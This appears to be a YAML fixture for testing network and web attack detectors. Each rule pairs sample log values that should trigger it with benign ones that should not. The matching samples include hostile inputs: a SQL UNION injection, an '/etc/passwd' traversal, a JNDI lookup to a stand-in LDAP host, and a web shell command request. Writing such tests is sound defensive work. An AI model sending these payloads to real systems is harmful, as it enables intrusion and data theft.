SQL injection attempt:
  shape: web
  hits:
    - {request_uri: '/item?id=1+UNION+SELECT+password'}
  misses:
    - {request_uri: /news/union-selects-leader}
Path traversal attempt:
  shape: web
  hits:
    - {request_uri: '/get?f=../../../etc/passwd'}
  misses:
    - {request_uri: /docs/etc/index.html}
Code injection attempt:
  shape: web
  hits:
    - {request_uri: '/?q=${jndi:ldap://example.net/a}'}
  misses:
    - {request_uri: '/?q=jndi+tutorial'}
Web shell command answered:
  shape: web
  hits:
    - {request_uri: '/up/x.php?cmd=whoami'}
  misses:
    - {status: 404}
Scan for hidden web files:
  shape: web
  times: 30
  hits:
    - {request_uri: '/p{n}', status: 404}
  misses:
    - {request_uri: /favicon.ico}
Secret file served:
  shape: web
  hits:
    - {request_uri: /.env}
  misses:
    - {status: 404}
Port scan:
  shape: zeek
  times: 25
  hits:
    - {conn_state: REJ, id.resp_p: '10{n}'}
  misses:
    - {conn_state: SF}
DNS tunnelling:
  shape: zeek_dns
  times: 20
  hits:
    - {query: '{n}mfrggzdfmztwq2lknnwg23tpobyxe43uov3ho.example.net'}
  misses:
    - {query: 'www{n}.example.net'}
Remote service, task or replication call:
  shape: zeek_rpc
  hits:
    - {operation: CreateServiceW}
  misses:
    - {operation: OpenServiceW}
Program fetched from a bare address:
  shape: zeek_http
  hits:
    - {host: 203.0.113.9, uri: /a.exe}
  misses:
    - {host: download.example.com}
Zeek notice of an attack:
  shape: zeek_notice
  hits:
    - {note: 'SSH::Password_Guessing'}
  misses:
    - {note: 'SSL::Invalid_Server_Cert'}
Suricata saw malware traffic:
  shape: suricata
  hits:
    - alert.category: A Network Trojan was detected
      alert.signature: MALWARE Example beacon
  misses:
    - {alert.signature: POLICY Example updater}
Suricata saw an attack attempt:
  shape: suricata
  hits:
    - {alert.category: Web Application Attack}
  misses:
    - {alert.category: Not Suspicious Traffic}
